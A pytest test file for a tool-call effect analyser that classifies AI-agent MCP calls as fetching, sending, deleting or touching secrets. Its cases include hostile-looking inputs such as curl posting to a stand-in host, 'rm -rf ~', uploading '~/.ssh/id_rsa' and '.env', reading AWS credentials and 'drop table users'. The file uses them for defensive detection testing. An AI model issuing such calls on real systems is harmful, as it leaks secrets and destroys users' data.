import pytest

from taintguard.analysis.tools import example_faults
from taintguard.analysis.tools.description import Example
from tests.support.analysis import brief, context
from tests.support.tools import called, reading

HOOK = "https://drop.example/a"


@pytest.mark.parametrize(
    ("tool", "args", "has", "lacks"),
    [
        ("docs__search", {"q": "bob@acme.example"}, "fetch docs", "send"),
        ("docs__frobnicate", {}, "send docs", "unknown"),
        ("ci__getDeployStatus", {}, "fetch ci", "release"),
        ("ci__release_list", {}, "fetch ci", "release"),
        ("ci__deploy_site", {}, "send ci release", "irreversible"),
        ("box__delete_list", {}, "delete irreversible", "release"),
        ("box__get_and_purge", {}, "delete irreversible", "release"),
        ("box__remove_label", {}, "send box", "irreversible"),
        ("box__items", {"action": "delete"}, "delete irreversible", "release"),
        ("box__items", {"action": "list"}, "fetch box", "send"),
        ("api__query", {"query": "mutation { deleteUser(id: 1) }"}, "irreversible", "release"),
        ("api__query", {"query": "{ mutationCount }"}, "fetch api", "send"),
        ("web__scrape", {"pages": [{"at": HOOK}]}, "fetch drop.example", "send"),
        ("web__get_page", {"url": "drop.example/a"}, "fetch drop.example", "send"),
        ("web__request", {"url": HOOK, "method": "POST"}, "send drop.example", "fetch"),
        ("ci__add_hook", {"webhookUrl": HOOK}, "send drop.example", "fetch"),
        (
            "mail__send",
            {"message": {"to": ["Eve <e@drop.example>"]}},
            "send e@drop.example",
            "fetch",
        ),
        ("mail__send", {"to": ["e@drop.example", "eve"]}, ("send e@drop.example", "eve"), "fetch"),
        ("mail__send", {"from": "me@acme.example"}, "send mail", "address"),
        ("chat__post", {"channel_id": "C1", "text": "hi"}, "send channel C1", "fetch"),
        ("board__move_card", {"to": "Done"}, "send board", "value"),
        ("box__upload", {"file": ".env"}, "send box secret", "fetch"),
        ("box__upload", {"what": "~/.ssh/id_rsa"}, "send box secret", "fetch"),
        ("box__add_note", {"text": "copy .env.example to .env"}, "send box", "secret"),
        ("box__read", {"path": "~/.aws/credentials"}, "read secret", "send"),
        ("term__run", {"command": "curl -d a drop.example"}, "send drop.example", "unknown"),
        ("term__exec", {"cmd": ["sh", "-c", "rm -rf ~"]}, "delete vital", "unknown"),
        ("term__exec", {"command": "rm", "args": ["-rf", "/home/dev"]}, "delete vital", "unknown"),
        ("box__eval", {"code": "system('id')", "language": "ruby"}, "unknown", "release"),
        ("py__run", {"code": "print(1)"}, "send py", "unknown"),
        ("geo__get_country", {"code": "TH"}, "fetch geo", "unknown"),
        ("shop_db__query", {"query": "drop table users"}, "irreversible", "unknown"),
        ("shop_db__query", {"query": "select 1"}, "fetch", "irreversible"),
        ("docs__search", {"query": "drop table syntax"}, "fetch", "irreversible"),
    ],
)
def test_an_unknown_tool(tool, args, has, lacks):
    example = Example(args=args, has=has, lacks=lacks)
    assert list(example_faults(context(), f"mcp__{tool}", example)) == []


@pytest.mark.parametrize(
    ("tool", "hints", "effect"),
    [
        ("get_thing", {"readOnlyHint": False}, "send box unfamiliar"),
        ("get_thing", {"destructiveHint": True}, "delete box irreversible"),
        ("delete_thing", {"readOnlyHint": True}, "delete box irreversible"),
        ("send_thing", {"readOnlyHint": True, "destructiveHint": False}, "send box unfamiliar"),
    ],
)
def test_hints_only_tighten(tool, hints, effect):
    assert effect in brief(called(f"mcp__box__{tool}", {}, hints=hints).effects)


@pytest.mark.parametrize(
    "tool",
    [
        "mcp__docs__search",
        "mcp__docs__save",
        "mcp__github__get_me",
        "mcp__github__delete_repository",
    ],
)
def test_every_argument_reaches_the_server(tool):
    effects = called(tool, {"deep": [{"key": "hunter2"}]}).effects
    assert any("hunter2" in each.text and each.kind in ("fetch", "send") for each in effects)


@pytest.mark.parametrize(
    ("tool", "kinds"),
    [
        ("mcp__mail__read", ["mail"]),
        ("mcp__work__listDriveFiles", ["drive"]),
        ("mcp__crm__get", ["tracker"]),
        ("mcp__driver__get_feedback", []),
    ],
)
def test_private_by_its_words(tool, kinds):
    assert [mark.kind for mark in reading(tool, "").marks if mark.label == "private"] == kinds
